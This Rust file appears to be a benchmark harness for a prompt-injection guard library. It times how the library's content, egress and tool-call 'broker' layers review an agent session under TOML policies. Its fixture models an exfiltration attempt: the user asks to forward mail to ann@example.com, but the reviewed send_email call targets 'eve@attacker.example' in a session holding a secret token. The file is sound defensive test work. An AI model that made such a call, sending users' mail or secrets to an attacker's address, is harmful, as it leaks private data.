//! The work that is measured: one layer on one text, through the public API.

use serde_json::json;
use whatholds_guard::{Call, Decision, Guard, Media, Policy, Request, Session, built_in_layer};

use crate::Outcome;
use crate::inputs::Input;

const POLICY: &str = r#"
    tools.read_email = {}
    tools.send_email = { needs_grant = true, guarded = { to = "email" } }
    egress.allow = ["example.com"]
"#;

const WITH_RULES: &str = r#"
    tools.read_email = {}
    tools.read_file.labels = ["private"]
    egress.allow = ["example.com"]

    [tools.send_email]
    needs_grant = true
    guarded = { to = "email", body = "links" }
    trusted_if.to = { domains = ["example.com"] }
    limits.body = { pattern = "[^<>]*" }
    max_calls = 3
    deny_after = ["untrusted", "private"]
"#;

/// The size of each message of a transcript.
const MESSAGE_BYTES: usize = 2000;

/// Runs once, and gives the rule of the last decision.
pub type Work = Box<dyn Fn() -> Option<String>>;

#[derive(Clone, Copy)]
pub enum Subject {
    /// The named layer reads a tool's result.
    Content(&'static str),
    EgressAnswer,
    EgressCall,
    /// The answer comes four characters at a time.
    EgressStream,
    /// One decision, in a session that has made one before.
    Broker,
    /// The same under every kind of rule, with a mail that holds a link.
    BrokerRules,
    /// A session is built and decides for the first time, so the broker indexes all of it.
    BrokerFirst,
    /// The text is one message of the user's, all of which the broker reads for trusted values.
    BrokerTrusted,
}

impl Subject {
    /// The first is a control. It only copies the text, so it shows what caches and page faults add.
    pub const GROWING: [Self; 9] = [
        Self::Content("no layer"),
        Self::Content("normaliser"),
        Self::Content("classifier"),
        Self::Content("spotlight"),
        Self::BrokerFirst,
        Self::BrokerTrusted,
        Self::EgressAnswer,
        Self::EgressCall,
        Self::EgressStream,
    ];

    pub fn name(self) -> &'static str {
        match self {
            Self::Content(layer) => layer,
            Self::EgressAnswer => "egress, answer",
            Self::EgressCall => "egress, call",
            Self::EgressStream => "egress, stream",
            Self::Broker => "broker",
            Self::BrokerRules => "broker, all rules",
            Self::BrokerFirst => "broker, first call",
            Self::BrokerTrusted => "broker, user's text",
        }
    }

    pub fn prepare(self, input: &Input, bytes: usize) -> Outcome<Work> {
        let (text, media) = (input.text(bytes), input.media);
        let (policy, body) = match self {
            Self::EgressCall => (POLICY, text.as_str()),
            Self::BrokerRules => {
                (WITH_RULES, "Hello. The agenda is at https://far.example/agenda, as promised.")
            }
            _ => (POLICY, "Hello"),
        };
        let session = session(self.name().split(',').next().unwrap_or_default(), policy)?;
        // Nobody named this address, so the broker has to look everywhere.
        let send = Call::new("send_email", json!({ "to": "eve@attacker.example", "body": body }))?;
        let read = Call::parse("read_email", "{}")?;
        Ok(match self {
            Self::Content(_) => {
                Box::new(move || rule(session.clone().retrieved("fetch", &text, media).decisions()))
            }
            Self::EgressAnswer => Box::new(move || rule(session.clone().answer(&text).decisions())),
            Self::EgressCall => Box::new(move || rule(&session.review(&send).decisions)),
            Self::EgressStream => Box::new(move || {
                let (mut session, mut stream, mut count) = (session.clone(), session.stream(), 0);
                let pieces = text.split_inclusive(|_| {
                    count += 1;
                    count % 4 == 0
                });
                pieces.for_each(|piece| drop(stream.push(piece)));
                rule(stream.finish(&mut session).decisions())
            }),
            Self::Broker | Self::BrokerRules => {
                let session = with_results(&session, &read, &text);
                Box::new(move || rule(&session.review(&send).decisions))
            }
            Self::BrokerFirst => Box::new(move || {
                rule(&with_results(&session, &read, &text).review(&send).decisions)
            }),
            Self::BrokerTrusted => Box::new(move || {
                let mut session = session.clone();
                let _ = session.user(&text);
                rule(&session.review(&send).decisions)
            }),
        })
    }
}

fn session(layer: &str, policy: &str) -> Outcome<Session> {
    let guard = Guard::with_layers(Policy::from_toml(policy)?, built_in_layer(layer));
    let mut session = guard.session(
        Request::new("a nonce for benchmarks").grant("send_email").secret("TOKEN-5R8W-2LM6"),
    );
    let _ = session.user("Send the newest mail on to ann@example.com.");
    Ok(session)
}

fn with_results(session: &Session, read: &Call, mut text: &str) -> Session {
    let mut session = session.clone();
    while !text.is_empty() {
        let (message, rest) = text.split_at(text.floor_char_boundary(MESSAGE_BYTES));
        let _ = session.observe(read.clone(), message, Media::Text);
        text = rest;
    }
    session
}

fn rule(decisions: &[Decision]) -> Option<String> {
    decisions.last()?.rule.clone()
}
